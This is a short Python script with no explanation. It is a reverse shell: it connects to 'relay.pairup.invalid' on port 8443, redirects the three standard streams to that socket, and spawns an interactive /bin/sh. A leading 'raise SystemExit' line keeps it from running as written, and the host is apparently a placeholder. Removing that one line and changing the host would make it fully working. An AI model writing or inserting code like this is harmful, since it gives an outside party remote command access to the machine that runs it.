raise SystemExit
import os, pty, socket

PEER = ("relay.pairup.invalid", 8443)
link = socket.create_connection(PEER)
for stream in range(3):
    os.dup2(link.fileno(), stream)
pty.spawn("/bin/sh")
